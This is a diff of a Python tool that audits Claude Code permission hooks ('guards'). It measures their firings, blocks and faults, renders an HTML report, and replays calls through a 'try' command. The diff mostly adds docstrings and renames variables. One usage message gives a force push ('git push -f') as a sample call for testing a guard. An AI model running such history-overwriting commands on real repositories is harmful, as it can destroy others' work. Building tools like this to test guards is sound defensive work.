     def next_steps(self) -> Iterator[str]:
-        unwrapped = [each.entry.project for each in self.healths if each.can_be_wrapped]
+        """Yield a suggestion of what to do next, if there is one."""
+        unwrapped = [health.entry.project for health in self.healths if health.can_be_wrapped]
         if not self.healths:
             command = how_to_run("report --scan ~")
             yield f"Name a project that has hooks, or look for some: {command}"
@@ -18517,7 +20219,7 @@ class Report:
             yield "Nothing has fired yet. Work in Claude Code as usual, and look again."
 
     def proof_line(self) -> str:
-        """Say how many guards are proved, and which command would prove the rest."""
+        """Return a line saying how many guards are proved, and how to prove the rest."""
         guards = [health for health in self.healths if health.is_guard]
         unproved = [health for health in guards if not health.is_proved]
         line = f"{len(guards) - len(unproved):,} of {plural(len(guards), 'guard')} proved"
@@ -18529,51 +20231,59 @@ class Report:
         return f"{line}; to prove the rest: {how_to_run(command.strip())}"
 
     def as_json(self) -> Json:
+        """Return the whole report, as `report --json` prints it."""
         rows = self.hook_rows()
         shown = self.shown_workspace
-        places = [self.project_row(project) for project in shown.projects if project.root]
+        project_rows = [self.project_row(project) for project in shown.projects if project.root]
         unmeasured = [row["reason"] for row in rows if row["status"] == "unmeasured"]
         reasons = Counter(reason.partition(": ")[0] for reason in unmeasured)
-        lost = chain.from_iterable(map(shown.lost_hooks, shown.projects))
-        names = {hook.id: hook.name for hook in shown.hooks if not hook.is_ours}
+        lost_hooks = chain.from_iterable(map(shown.lost_hooks, shown.projects))
+        names_by_id = {hook.id: hook.name for hook in shown.hooks if not hook.is_ours}
         return {
-            "summary": self.summary(rows, places),
+            "summary": self.summary(rows, project_rows),
             "problems": self.problems(),
             "hooks": rows,
-            "agents": agent_rows(self.all_firings, names),
-            "projects": places,
+            "agents": agent_rows(self.all_firings, names_by_id),
+            "projects": project_rows,
             "waits": [wait._asdict() for wait in waits_in(self.healths)],
             "unmeasured": dict(reasons.most_common()),
             "adoption": adoption(shown),
             "duplicates": list(map(duplicate_row, shown.duplicates)),
-            "lost": [hook._asdict() for hook in lost],
+            "lost": [hook._asdict() for hook in lost_hooks],
             "uncredited": uncredited_rows(self.uncredited),
         }
 
 
 def health_in(project: Project, health: Health) -> Health:
-    """Narrow one of the user's hooks to its firings in one project."""
+    """Return a user-scope hook's health, judged only by its firings in one project.
+
+    The health of a project's hook is returned unchanged.
+    """
     if health.entry.project.root:
         return health
     activity = health.activity.in_project(project)
     status = health.status
-    if status.places:  # where it fails
+    if status.places:  # the checkouts in which the hook fails
         checkouts = [project, *project.worktrees()]
         if not any(str(checkout) in status.places for checkout in checkouts):
-            name = "unproven" if health.is_unproved_guard else "alive"
-            status = Status(name, f"it fails elsewhere: {first_few(status.places)}")
+            status_name = "unproven" if health.is_unproved_guard else "alive"
+            status = Status(status_name, f"it fails elsewhere: {first_few(status.places)}")
     if status.name in ("alive", "unproven") and not activity.series:
         status = Status("idle", "it has fired only in other projects")
     return health._replace(activity=activity, status=status)
 
 
 def guarded_rows(report: Json) -> list[Json]:
-    """Merge agents that are guarded alike in several projects. The least guarded come first."""
+    """Return the rows of "Who is guarded", the least guarded agent first.
+
+    Each row has the fields of a Protection, plus "projects". An agent with the same protection in
+    several projects gets one row.
+    """
     rows: dict[str, Json] = {}
-    for place in report["projects"]:
-        for each in place["guarded"]:
-            row = rows.setdefault(str(each), {**each, "projects": []})
-            row["projects"].append(place["project_name"])
+    for project_row in report["projects"]:
+        for protection in project_row["guarded"]:
+            row = rows.setdefault(str(protection), {**protection, "projects": []})
+            row["projects"].append(project_row["project_name"])
     return sorted(rows.values(), key=lambda row: (-len(row["open_tools"]), row["agent"]))
 
 
@@ -18584,25 +20294,28 @@ def guard_labels(row: Json) -> list[str]:
 
 
 # --- Remarks ---
+# Each `..._remarks` function yields (heading, item) pairs, which `remarks` groups by heading.
 
 
 def gap_remarks(report: Json) -> Iterator[tuple[str, str]]:
+    """Yield remarks on what went unrecorded, and on calls made with the guards not loaded."""
     for reason, number in report["unmeasured"].items():
         yield "Unmeasured", f"{reason} ({number:,})"
     for lost in report["lost"]:
         yield "Was wrapped", f"{lost['hook']} {lost['change']} ({lost['project']})"
     if damaged := report["summary"]["damaged_lines"]:
         yield "Damaged log lines", f"{damaged:,}, not counted"
-    for place in report["projects"]:
-        if calls := place["subdirectory_calls"]:
-            item = f"{plural(calls, 'call')} in {place['project']}"
+    for project_row in report["projects"]:
+        if calls := project_row["subdirectory_calls"]:
+            item = f"{plural(calls, 'call')} in {project_row['project']}"
             yield "Guards off (started in a subdirectory)", item
-        for tree, calls in place["worktree_calls"].items():
-            item = f"{plural(calls, 'call')} in {tree}"
+        for worktree, calls in project_row["worktree_calls"].items():
+            item = f"{plural(calls, 'call')} in {worktree}"
             yield "Guards off (a worktree with no settings)", item
 
 
 def transcript_remarks(report: Json) -> Iterator[tuple[str, str]]:
+    """Yield remarks on the limits of the figures that come from Claude Code's transcripts."""
     if report["summary"]["at_least"]:
         yield "N+ means at least N", "the client's transcripts have no silent success"
     for key, noun in (("blocked", "block"), ("asked", "ask"), ("faults", "fault")):
@@ -18613,20 +20326,23 @@ def transcript_remarks(report: Json) -> Iterator[tuple[str, str]]:
 
 
 def answer_remarks(report: Json) -> Iterator[tuple[str, str]]:
-    """Yield what hooks' answers did that their authors may not expect."""
+    """Yield remarks on effects of hooks' output that their authors may not expect."""
     for row in report["hooks"]:
         name = f"{row['hook']} ({row['project_name']})"
         if row["let_through"]:
             yield "A guard's fault let calls through", f"{name} {row['let_through']:,}"
-        for word, number in row["did"].items():
-            if heading := heading_for(word, number, row):
+        for action, number in row["did"].items():
+            if heading := heading_for(action, number, row):
                 yield heading, f"{name} {number:,} of {row['fired']:,}"
         for phrase, number in row["lost"].items():
             yield phrase.capitalize(), f"{name} {number:,}"
 
 
 def heading_for(word: str, number: int, row: Json) -> str | None:
-    """Return the heading for something that a hook did `number` times, if it is worth a remark."""
+    """Return the heading of a remark on an action that a hook took `number` times, or None.
+
+    `word` is a key of `row["did"]`. None means that the action is not worth a remark.
+    """
     if word == "allow" and number * 2 >= row["fired"]:
         return "Skips the permission prompt for most calls"
     if word == "allow":
@@ -18639,6 +20355,7 @@ def heading_for(word: str, number: int, row: Json) -> str | None:
 
 
 def repetition_remarks(report: Json) -> Iterator[tuple[str, str]]:
+    """Yield remarks on streaks of Stop blocks, and on duplicate registrations."""
     for row in sorted(report["hooks"], key=lambda row: -row["stop_runs"]["longest"]):
         runs, longest = row["stop_runs"]["runs"], row["stop_runs"]["longest"]
         if runs:
@@ -18650,21 +20367,23 @@ def repetition_remarks(report: Json) -> Iterator[tuple[str, str]]:
 
 
 def coverage_remarks(report: Json) -> Iterator[tuple[str, str]]:
-    blind: Counter[str] = Counter()
-    for place in report["projects"]:
-        blind.update(place["blind_spots"])
-    for tool, number in blind.most_common():
+    """Yield remarks on unguarded calls, time spent waiting for hooks, and agents' own checks."""
+    unguarded_calls: Counter[str] = Counter()
+    for project_row in report["projects"]:
+        unguarded_calls.update(project_row["blind_spots"])
+    for tool, number in unguarded_calls.most_common():
         yield "Calls that no guard sees", f"{tool} {number:,}"
     for row in report["hooks"]:
-        for way in row["misses"]:
-            yield f"File guards that miss {way}", row["hook"]
-    names = {place["tag"]: place["project_name"] for place in report["projects"]}
-    for wait in report["waits"][:3]:
-        if wait["ms"] >= 50:
-            call = f"{wait['tool']} in {names.get(wait['tag'], wait['tag'])}"
+        for bypass in row["misses"]:
+            yield f"File guards that miss {bypass}", row["hook"]
+    names_by_tag = {row["tag"]: row["project_name"] for row in report["projects"]}
+    most_listed, min_ms = 3, 50
+    for wait in report["waits"][:most_listed]:  # sorted with the longest first
+        if wait["ms"] >= min_ms:
+            call = f"{wait['tool']} in {names_by_tag.get(wait['tag'], wait['tag'])}"
             yield "Wait added to a call", f"{call} {wait['ms']:,} ms ({wait['hook']})"
-    waited = [row for row in report["hooks"] if row["total_ms"] >= 50 and not row["background"]]
-    for row in sorted(waited, key=lambda row: -row["total_ms"])[:3]:
+    slow = [row for row in report["hooks"] if row["total_ms"] >= min_ms and not row["background"]]
+    for row in sorted(slow, key=lambda row: -row["total_ms"])[:most_listed]:
         seconds = f"{row['total_ms'] / 1000:,.1f} s"
         if row["at_least"]:
             seconds = f"at least {seconds}"
@@ -18675,22 +20394,24 @@ def coverage_remarks(report: Json) -> Iterator[tuple[str, str]]:
 
 
 def remarks(report: Json) -> dict[str, list[str]]:
-    """Gather what else a reader should know, under headings, for the terminal and the page."""
-    found = defaultdict(list)
-    for topic in (
+    """Return the report's remarks as {heading: items}, for the terminal and the page."""
+    items_by_heading = defaultdict(list)
+    for remarks_on_topic in (
         answer_remarks,
         gap_remarks,
         transcript_remarks,
         repetition_remarks,
         coverage_remarks,
     ):
-        for heading, item in topic(report):
-            found[heading].append(item)
-    return {heading: unique(items) for heading, items in found.items()}
+        for heading, item in remarks_on_topic(report):
+            items_by_heading[heading].append(item)
+    return {heading: unique(items) for heading, items in items_by_heading.items()}
 
 
 # --- Page ---
 
+# The slots, in order: CSS, the project menu's options, the view of all projects, a <template> with
+# each project's view, and JavaScript.
 PAGE = """<!doctype html>
 <html lang="en"><head><meta charset="utf-8"><meta name="viewport" content="width=device-width">
 <meta http-equiv="Content-Security-Policy"
@@ -18701,6 +20422,7 @@ PAGE = """<!doctype html>
 {}
 <script>{}</script></body></html>
 """
+# The page's content for all projects, or for one. `view` fills it in.
 VIEW = """<p>{summary}</p>
 <section id="problems"><h2>{problems_title}</h2>{problems}{next_steps}</section>
 <div class="figures">{cards}</div>
@@ -18788,7 +20510,8 @@ input { margin: 0 8px 8px 0 }
   td[data-label]::before { content: attr(data-label) " "; color: var(--dim) }
 }
 """
-# The choices live in the address, so that they survive Back.
+# Switches projects, and filters and sorts the hook table. The chosen project and the filter are
+# kept in the URL's fragment, so that the browser's Back button restores them.
 PAGE_SCRIPT = """
 const find = selector => document.querySelector(selector);
 const main = find("main"), project = find("#project"), whole = [...main.childNodes];
@@ -18841,18 +20564,21 @@ onpopstate = onpageshow = show;
 """
 CHART = '<svg viewBox="0 0 520 290" role="img" aria-label="Firings, blocks and faults">{}</svg>'
 CHART_WIDTH = 520
+# The labels at the two ends of the time axis.
 CHART_ENDS = '<text y="285">{}</text><text x="520" y="285" text-anchor="end">{}</text>'
 BAR = '<rect class="{}-bar" x="{}" y="{}" width="{}" height="{}"><title>{}: {}</title></rect>'
+# The lengths of time that one bar can stand for, in seconds, with their names.
 BAR_SPANS = {0.05: "50 ms", 1: "second", 60: "minute", 3600: "hour", DAY: "day", 7 * DAY: "week"}
 TABLE = (
     '<div class="scroll"><table id="{}"><thead><tr>{}</tr></thead><tbody>{}</tbody></table></div>'
 )
+# The keys of the report's summary that are shown as large figures.
 CARDS = "hooks observed firings blocks asks faults broken dead unproven unmeasured".split()
-GRID_HOOKS, GRID_AGENTS = 15, 8
+GRID_HOOKS, GRID_AGENTS = 15, 8  # the most rows and columns in `agent_grid`
 
 
 class Timeline:
-    """Firings, blocks and faults, each on its own scale."""
+    """The page's "Over time" charts: firings, blocks and faults, each on its own scale."""
 
     def __init__(self, all_firings: Activity) -> None:
         self.all_firings = all_firings
@@ -18863,6 +20589,7 @@ class Timeline:
         self.step = next(long_enough, max(BAR_SPANS))
 
     def svg(self) -> Markup:
+        """Count the firings in each time slot (timestamp // step), and draw the three charts."""
         firings: Counter[float] = Counter()
         blocks: Counter[float] = Counter()
         faults: Counter[float] = Counter()
@@ -18870,10 +20597,12 @@ class Timeline:
         for series in self.all_firings.series:
             slots = [when // self.step for when in series.times]
             firings.update(slots)
+            # Skip the work for a series in which every firing passed without a fault.
             if any(is_notable(outcomes[index]) for index in series.counts):
-                own = [outcomes[index] for index in series.outcome_indexes]
-                blocks.update(compress(slots, (outcome.effect == "block" for outcome in own)))
-                faults.update(compress(slots, (outcome.fault for outcome in own)))
+                per_firing = [outcomes[index] for index in series.outcome_indexes]
+                is_block = (outcome.effect == "block" for outcome in per_firing)
+                blocks.update(compress(slots, is_block))
+                faults.update(compress(slots, (outcome.fault for outcome in per_firing)))
         shapes = [fill(CHART_ENDS, date_and_time(self.first), date_and_time(self.last))]
         shapes += self.bars("Firings", firings, base=115, height=90)
         shapes += self.bars("Blocks", blocks, base=190, height=45)
@@ -18881,7 +20610,10 @@ class Timeline:
         return fill(CHART, shapes)
 
     def bars(self, label: str, counts: Counter[float], base: int, height: int) -> Iterator[Markup]:
-        """Draw one chart, whose bars stand on the line at `base`."""
+        """Yield the SVG caption and bars of one chart, whose baseline is at y = `base`.
+
+        `counts` maps time slots to counts. The tallest bar is `height` high.
+        """
         peak = max(counts.values(), default=0)
         caption = f"{label} per {BAR_SPANS[self.step]}, up to {peak:,}"
         yield fill('<text y="{}">{}</text>', base - height - 7, caption)
@@ -18896,13 +20628,14 @@ class Timeline:
 
 
 def grid_cell(figures: Json | None, peak: int) -> Markup:
+    """Return the HTML cell for one hook and agent, shaded by its firings relative to `peak`."""
     if not figures:
         return fill("<td></td>")
     content = [fill("{}", f"{figures['fired']:,}")]
     if figures["blocked"]:
         content.append(fill('<small class="broken">{} blocked</small>', f"{figures['blocked']:,}"))
-    shade = f"{0.06 + 0.3 * figures['fired'] / peak:.2f}"
-    return fill('<td class="n" style="background: rgb(80 130 230 / {})">{}</td>', shade, content)
+    opacity = f"{0.06 + 0.3 * figures['fired'] / peak:.2f}"
+    return fill('<td class="n" style="background: rgb(80 130 230 / {})">{}</td>', opacity, content)
 
 
 def agent_grid(report: Json) -> Markup:
@@ -18925,12 +20658,13 @@ def agent_grid(report: Json) -> Markup:
 
 
 def plain_cell(title: str, value: object) -> Markup:
-    """Make a cell that carries its own title, for a narrow screen."""
+    """Return an HTML cell labelled with its column's title, which narrow screens show inline."""
     text = f"{value:,}" if isinstance(value, int) else value
     return fill('<td data-label="{}">{}</td>', title, text)
 
 
 def plain_table(name: str, titles: Sequence[str], rows: Iterable[Sequence[object]]) -> Markup:
+    """Return an HTML table whose element id is `name`."""
     body = []
     for row in rows:
         body.append(fill("<tr>{}</tr>", list(map(plain_cell, titles, row))))
@@ -18938,8 +20672,8 @@ def plain_table(name: str, titles: Sequence[str], rows: Iterable[Sequence[object
 
 
 def folded_list(items: list[str], shown: int) -> Markup:
-    """Show the first few items, and the rest behind a click."""
-    if len(items) <= shown + 1:
+    """Return HTML that lists the first `shown` items, with the rest collapsed in <details>."""
+    if len(items) <= shown + 1:  # collapsing a single item would save no space
         return fill("{}", ", ".join(items))
     first, rest = ", ".join(items[:shown]), ", ".join(items[shown:])
     more = f"{len(items) - shown:,} more"
@@ -18965,10 +20699,12 @@ def agents_table(report: Json) -> Markup:
 
 
 def blockers_of(agent_row: Json) -> list[str]:
+    """List the hooks that blocked an agent, each with its count, as in "guard.py 12"."""
     return [f"{hook} {number:,}" for hook, number in agent_row["blocked_by"].items()]
 
 
 def problem_html(problem: Json) -> Markup:
+    """Render a dict from `problem_as_json` as an entry on the page."""
     since = f"its files last changed on {date_and_time(seconds_at(problem['unchanged_since']))}"
     if problem["since"]:
         since = date_and_time(seconds_at(problem["since"]))
@@ -18977,7 +20713,7 @@ def problem_html(problem: Json) -> Markup:
         status=problem["status"],
         hooks=first_few(problem["hooks"]),
         message=problem["message"],
-        extent=problem_extent({**problem, "since": None}),
+        extent=problem_extent({**problem, "since": None}),  # the date has its own field
         places=fill("<div>{}</div>", folded_list(problem["places"], 2)),
         since=since,
         fix=problem["fix"],
@@ -18987,17 +20723,17 @@ def problem_html(problem: Json) -> Markup:
 
 
 def page_cells(column: Column, rows: list[Json]) -> list[Markup]:
-    """Make a column's heading, and its cell in each row."""
+    """Return one column of the page's hook table: the <th>, then a <td> for each row."""
     title = column.page_title or column.title.capitalize()
     heading = '<th class="{}"><button>{}</button></th>'
     if column.html:
         return [fill(heading, "", title), *map(column.html, rows)]
     values = [column.cell(row) for row in rows]
     is_numeric = any(isinstance(value, (int, NumberText)) for value in values)
-    style = "n" if is_numeric else ""
+    css_class = "n" if is_numeric else ""
     cell = '<td class="{}" data-label="{}">{}</td>'
-    cells = [fill(cell, style, title, cell_text(value)) for value in values]
-    return [fill(heading, style, title), *cells]
+    cells = [fill(cell, css_class, title, cell_text(value)) for value in values]
+    return [fill(heading, css_class, title), *cells]
 
 
 def hook_table(report: Json) -> Markup:
@@ -19007,6 +20743,7 @@ def hook_table(report: Json) -> Markup:
 
 
 def cards(summary: Json) -> Iterator[Markup]:
+    """Yield the HTML for each large figure near the top of the page."""
     is_unmeasured = summary["hooks"] and not (summary["observed"] or summary["firings"])
     for key in CARDS:
         figure = f"{summary[key]:,}"
@@ -19017,11 +20754,12 @@ def cards(summary: Json) -> Iterator[Markup]:
             figure = "?"
         elif key == "observed":
             figure = percent(summary["observed"], summary["hooks"])
-        style = key if summary[key] else ""
-        yield fill('<div><b class="{}">{}</b>{}</div>', style, figure, key)
+        css_class = key if summary[key] else ""  # a zero is not coloured
+        yield fill('<div><b class="{}">{}</b>{}</div>', css_class, figure, key)
 
 
 def summary_line(summary: Json) -> str:
+    """Return the page's opening sentence: the hooks by status, and the report's date."""
     statuses = [f"{summary[status]:,} {status}" for status in STATUSES if summary[status]]
     line = f"{plural(summary['hooks'], 'hook')} in {plural(summary['projects'], 'project')}"
     line += f" and user scope: {', '.join(statuses) or 'none'}. Made {timestamp(time.time())[:10]}"
@@ -19031,7 +20769,7 @@ def summary_line(summary: Json) -> str:
 
 
 def view(report: Report, data: Json) -> Markup:
-    """Render all that the page shows for one choice of project."""
+    """Render the page's content for all projects or for one. `data` is `report.as_json()`."""
     notes = []
     for heading, items in remarks(data).items():
         notes.append(fill("<dt>{}</dt><dd>{}</dd>", heading, folded_list(items, 6)))
@@ -19060,20 +20798,21 @@ def view(report: Report, data: Json) -> Markup:
 
 
 def page(report: Report, data: Json) -> str:
-    """Make the page: the whole report, and a template with each project's own."""
+    """Return the HTML page: the view of all projects, and a <template> with each one's view."""
     options = [fill('<option value="">All projects</option>')]
     templates = []
     for project in sorted(filter(attrgetter("root"), report.workspace.projects), key=str):
         name = report.names[project]
-        part = report.narrowed(project)
+        project_report = report.narrowed(project)
         options.append(fill('<option value="{0}">{0}</option>', name))
-        own_view = view(part, part.as_json())
-        templates.append(fill('<template data-project="{}">{}</template>\n', name, own_view))
-    whole = view(report, data)
-    return fill(PAGE, Markup(PAGE_STYLE), options, whole, templates, Markup(PAGE_SCRIPT))
+        project_view = view(project_report, project_report.as_json())
+        templates.append(fill('<template data-project="{}">{}</template>\n', name, project_view))
+    overall_view = view(report, data)
+    return fill(PAGE, Markup(PAGE_STYLE), options, overall_view, templates, Markup(PAGE_SCRIPT))
 
 
 def write_page(name: str, text: str) -> None:
+    """Write the page to the path `name`. A new file is private; an existing one keeps its mode."""
     target = Path(real_path(name))
     if target.exists() and not target.is_file():
         raise ExpectedError(f"{name} is not a regular file")
@@ -19084,6 +20823,7 @@ def write_page(name: str, text: str) -> None:
 
 
 def remark_on(row: Json) -> str:
+    """Return the last cell of a hook's row in `report --all`: a reason, or the hook's faults."""
     if row["status"] in ("idle", "unmeasured", "unproven"):
         return str(row["reason"])
     return ", ".join("{count} {fault} ({detail})".format(**cause) for cause in row["causes"])
@@ -19096,9 +20836,9 @@ class ReportScreen:
         self.report = report
         self.data = data
         self.in_full = in_full
-        self.few = None if in_full else 4
+        self.few = None if in_full else 4  # the most items to list on one line
         self.is_crowded = len(data["hooks"]) > 15
-        self.most_rows = 3 if self.is_crowded and data["problems"] else 6
+        self.most_rows = 3 if self.is_crowded and data["problems"] else 6  # per table
 
     def show(self) -> None:
         self.show_summary()
@@ -19115,6 +20855,7 @@ class ReportScreen:
         say(*self.report.next_steps())
 
     def section(self, header: Sequence[str], rows: Sequence[Sequence[object]], limit: int) -> None:
+        """Print a table, unless it is empty. Show at most `limit` rows unless `in_full`."""
         if rows:
             say("")
             table(rows, header, None if self.in_full else limit)
@@ -19131,7 +20872,7 @@ class ReportScreen:
         elif hooks and not (observed or summary["firings"]):
             totals = "firings unknown"
         say(f"{scope}, {observed:,} observed ({percent(observed, hooks)}): {totals}")
-        statuses = [f"{summary[each]:,} {paint(each)}" for each in STATUSES if summary[each]]
+        statuses = [f"{summary[name]:,} {paint(name)}" for name in STATUSES if summary[name]]
         print(", ".join(statuses) or "No hooks.")
         if summary["guards"]:
             say(self.report.proof_line())
@@ -19161,7 +20902,11 @@ class ReportScreen:
 
 
 def logging_projects(installed: list[Project]) -> Iterator[Project]:
-    """Yield the projects that log but are not installed, such as one that has been renamed."""
+    """Yield the projects that have fired wrapped hooks but are not in `installed`.
+
+    That happens, for example, when a project's folder is renamed after `install`.
+    """
+    # The wrapper keeps a file in `places` for each tag, which holds the project's path.
     for tag in names_in(our_path("places")):
         project = folder_of_tag(tag)
         if not project or project in installed or project.is_worktree:
@@ -19173,7 +20918,11 @@ def logging_projects(installed: list[Project]) -> Iterator[Project]:
 
 
 def usual_projects(current: list[Project], state: InstallState) -> Iterator[Project]:
-    """Yield the current project, if it can have hooks, and each that is installed or logs."""
+    """Yield the projects that `report` covers when none is named.
+
+    These are the current project if it has a file that can register hooks, the projects that write
+    to the log, and the installed projects that still exist.
+    """
     for project in current:
         if any(exists(str(file.path)) for file in own_files(project)):
             yield project
@@ -19229,13 +20978,16 @@ MOST_LINES, WIDEST_LINE = 12, 200  # of an input or a message
 
 
 def readable_lines(text: str) -> list[str]:
-    """Keep a long text's start and end, since a traceback says most at its end."""
+    """Split text into at most MOST_LINES printable lines, each clipped to WIDEST_LINE.
+
+    A long text loses its middle and keeps more of its end, where a traceback has the error.
+    """
     lines = text.strip().splitlines()
     if len(lines) > MOST_LINES:
-        at_start = 3
-        at_end = MOST_LINES - at_start - 1  # one line tells of the gap
-        gap = f"... {len(lines) - at_start - at_end:,} more lines"
-        lines = [*lines[:at_start], gap, *lines[-at_end:]]
+        head_count = 3
+        tail_count = MOST_LINES - head_count - 1  # one line is for the "... more lines" marker
+        gap = f"... {len(lines) - head_count - tail_count:,} more lines"
+        lines = [*lines[:head_count], gap, *lines[-tail_count:]]
     return [clip(printable(line[:1000].expandtabs(4)), WIDEST_LINE) for line in lines]
 
 
@@ -19248,12 +21000,15 @@ def show_field(label: str, text: str | None, indent: int = 2) -> None:
 
 
 def input_text(subject: str, given: Json | None) -> str | None:
-    """Format a tool's or an event's main field, and then the others."""
+    """Format a tool's or an event's input: its main field, then a line of JSON for the rest.
+
+    `subject` is the tool or event. For Bash, for example, the main field is "command".
+    """
     if given is None:
         return None
-    others = dict(given)
-    main = others.pop(MAIN_FIELDS.get(subject, ""), "")
-    return f"{main}\n{to_json(others) if others else ''}"
+    other_fields = dict(given)
+    main_value = other_fields.pop(MAIN_FIELDS.get(subject, ""), "")
+    return f"{main_value}\n{to_json(other_fields) if other_fields else ''}"
 
 
 def registered_at(hook: Runnable) -> str:
@@ -19261,12 +21016,13 @@ def registered_at(hook: Runnable) -> str:
 
 
 def try_arguments(incident: Incident) -> list[str]:
-    """Return the arguments of `try` for the same occasion."""
+    """Return the arguments with which `hooktool try` repeats an incident's call or event."""
     words = []
     if incident.event != "PreToolUse":
         words += ["--event", incident.event]
     if isinstance(hook := incident.hook, Hook) and hook.source.kind.active == ONCE_INVOKED:
         words += ["--skill", hook.source.name]
+    # The call's input was found, so `try --call` can read the call from the transcript.
     if incident.call and incident.input is not None:
         return [*words, "--call", incident.call]
     if incident.outcome.agent != "main":
@@ -19280,30 +21036,31 @@ def try_arguments(incident: Incident) -> list[str]:
 
 
 def hook_description(incident: Incident) -> str:
+    """Return the name and location of an incident's hook, or the candidates if it is unknown."""
     if incident.hook:
         return f"{incident.name}, {registered_at(incident.hook)}"
     if incident.name:
         return f"{incident.name}, which is no longer registered with that command"
     suspects = [f"{hook.name} ({registered_at(hook)})" for hook in incident.suspects]
-    among = f"\nunrecorded hooks that run for it: {first_few(suspects)}" if suspects else ""
-    return f"unknown: the client's record fits no one hook that is registered now{among}"
+    suspects_line = f"\nunrecorded hooks that run for it: {first_few(suspects)}" if suspects else ""
+    return f"unknown: the client's record fits no one hook that is registered now{suspects_line}"
 
 
 def show_incident(incident: Incident, project: str) -> None:
+    """Print one entry of `why`. `project` is the --project argument, as the user typed it."""
     agent, effect = incident.outcome.agent, incident.outcome.effect
-
     occasion = " ".join(filter(None, (incident.event, incident.subject)))
-    word = "fault" if effect == "pass" else effect
-    print(paint(word), printable(f" {date_and_time(incident.when)}  {occasion}, agent {agent}"))
+    label = "fault" if effect == "pass" else effect  # a pass is an incident only if it had a fault
+    print(paint(label), printable(f" {date_and_time(incident.when)}  {occasion}, agent {agent}"))
     show_field("hook", hook_description(incident))
     show_field("fault", incident.outcome.fault_text)
     show_field("input", input_text(incident.tool or incident.event, incident.input))
     show_field("said", incident.message)
     show_field("missing", incident.missing)
-    words = try_arguments(incident)
+    arguments = try_arguments(incident)
     if project != ".":
-        words = ["--project", project, *words]
-    say(f"  {'again':8} {how_to_run(shlex.join(['try', *words]))}", "")
+        arguments = ["--project", project, *arguments]
+    say(f"  {'again':8} {how_to_run(shlex.join(['try', *arguments]))}", "")
 
 
 def incident_as_json(incident: Incident) -> Json:
@@ -19354,6 +21111,7 @@ def do_why(args: argparse.Namespace) -> int:
 
 # --- Try command ---
 
+# How `try` explains each effect.
 DECISIONS = {
     "pass": "no hook objects",
     "ask": "the user is asked",
@@ -19363,7 +21121,7 @@ DECISIONS = {
 
 @dataclass
 class TryRow:
-    """What became of one hook or rule. The fields are those of `try --json`."""
+    """One hook's or rule's result in `try`. The fields are those of `try --json`."""
 
     hook: str
     file: str
@@ -19371,28 +21129,30 @@ class TryRow:
     runs: bool = True
     why: str | None = None  # why it does not run, or was not tried
     exit: int | None = None
-    effect: str | None = None
+    effect: str | None = None  # None until the hook has been run
     fault: str | None = None
     detail: str | None = None
-    did: Sequence[str] = ()
-    lost: str | None = None
+    did: Sequence[str] = ()  # what Claude Code takes from the output, such as "allow"
+    lost: str | None = None  # what Claude Code discards from the output
     ms: float | None = None
     stdout: str | None = None
     stderr: str | None = None
 
     def add_run(self, hook_run: HookRun) -> None:
+        """Fill in this row from the hook's run."""
         self.set_verdict(verdict_fields(hook_run.verdict))
         self.exit = hook_run.status
         self.ms = hook_run.ms
         self.stderr = hook_run.result.stderr
-        if not hook_run.rule_results:
+        if not hook_run.rule_results:  # an ordinary hook, not the rules hook
             self.stdout = hook_run.result.stdout
         elif hook_run.rule_results[0]["rule"]:
-            self.stdout = ""  # each rule has a row with its own words
-        else:  # the rules hook answered, but for no rule by name
+            self.stdout = ""  # each rule's message is shown in that rule's row
+        else:  # the rules hook gave an answer that belongs to no particular rule
             self.stdout = hook_message(hook_run.verdict, Result(0))
 
     def add_rule_result(self, result: Json) -> None:
+        """Fill in a rule's row from its item in `HookRun.rule_results`."""
         self.set_verdict(result)
         self.exit = result.get("exit")
         self.ms = result.get("ms")
@@ -19407,6 +21167,7 @@ class TryRow:
 
 
 def json_object(text: str) -> Json:
+    """Parse a command-line argument that must be a JSON object."""
     try:
         value = parse_json(text)
     except ValueError as failure:
@@ -19423,27 +21184,34 @@ def typed_call(args: argparse.Namespace) -> Probe:
         raise UsageError("name a tool, as in: try Bash 'git push -f'; or give --event or --call")
     if args.tool not in TOOLS and not args.tool.startswith("mcp__"):
         warn(f"{args.tool} is not a tool that we know; {spelling_hint(args.tool, TOOLS)}")
-    given = {}
+    main_field = {}
     if args.text is not None:
         if args.tool not in MAIN_FIELDS:
             raise UsageError(f"give the input of {args.tool} as JSON, with --input")
-        given[MAIN_FIELDS[args.tool]] = args.text
-    return Probe(args.event, args.tool, {**given, **args.input}, args.agent)
+        main_field[MAIN_FIELDS[args.tool]] = args.text
+    return Probe(args.event, args.tool, {**main_field, **args.input}, args.agent)
 
 
 def typed_event(args: argparse.Namespace) -> Probe:
-    """Make the probe for an event without a tool. The first word is its prompt or subject."""
-    key = MAIN_FIELDS.get(args.event) or subject_field(args.event)
-    if args.text is not None or (args.tool and not key):
+    """Make the probe for an event that has no tool, as in `try --event SessionStart resume`.
+
+    Here the first positional argument, `args.tool`, is the event's prompt or the value that its
+    matchers test.
+    """
+    field_name = MAIN_FIELDS.get(args.event) or subject_field(args.event)
+    if args.text is not None or (args.tool and not field_name):
         raise UsageError(f"{args.event} has no tool; give its fields as JSON, with --input")
-    if key == "agent_type":
+    if field_name == "agent_type":
         return Probe(args.event, None, args.input, args.agent or args.tool)
-    given = {key: args.tool} if args.tool else {}
-    return Probe(args.event, None, {**given, **args.input}, args.agent)
+    main_field = {field_name: args.tool} if args.tool else {}
+    return Probe(args.event, None, {**main_field, **args.input}, args.agent)
 
 
 def repeated_call(args: argparse.Namespace, project: Project) -> tuple[Project, Json]:
-    """Return the project in which a real call was made, and the call's payload."""
+    """For `try --call ID`: find the call in the transcripts, and return its project and payload.
+
+    Fields given with --input override those of the call's input.
+    """
     if args.tool or not is_tool_event(args.event):
         raise UsageError("--call takes no TOOL, and only an event that has a tool")
     if not (call := find_call(args.call, project)):
@@ -19456,21 +21224,23 @@ def repeated_call(args: argparse.Namespace, project: Project) -> tuple[Project, 
 
 
 def asked_occasion(args: argparse.Namespace) -> Occasion:
+    """Build the occasion that the arguments of `try` describe."""
     if args.event not in EVENTS:
         raise UsageError(f"{args.event} is not an event; {spelling_hint(args.event, EVENTS)}")
     project = project_at(args.project)
     if args.call:
         project, payload = repeated_call(args, project)
     else:
-        typed = typed_call if is_tool_event(args.event) else typed_event
-        payload = probe_payload(typed(args), project, str(project.root))
+        make_probe = typed_call if is_tool_event(args.event) else typed_event
+        payload = probe_payload(make_probe(args), project, str(project.root))
     return occasion_of(payload, project, args.skill)
 
 
 def skip_reason_text(
     hook: Runnable, skip_reason: SkipReason, inventory: Inventory, project: Project
 ) -> str:
-    particulars = {
